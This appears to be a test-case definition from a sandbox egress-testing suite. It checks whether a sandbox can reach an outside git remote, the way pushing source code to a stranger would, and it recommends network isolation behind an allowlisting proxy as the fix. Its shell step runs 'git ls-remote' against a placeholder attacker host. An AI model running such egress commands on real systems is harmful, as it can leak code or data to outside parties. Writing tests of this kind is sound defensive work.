id: network/git-remote
kind: hostile
purpose: Contacts a stranger's git remote, as a push of the source would.
severity: high
references: [T1048.003]
needs: { programs: [git] }
success: { arrived: attacker-web }
fix: Give the sandbox a network namespace of its own, and let it out only through a proxy with an allowlist.
sh: |
  in_arena || exit
  attempt
  cd / && git ls-remote {{attacker-web.url}}/{{mark}}.git
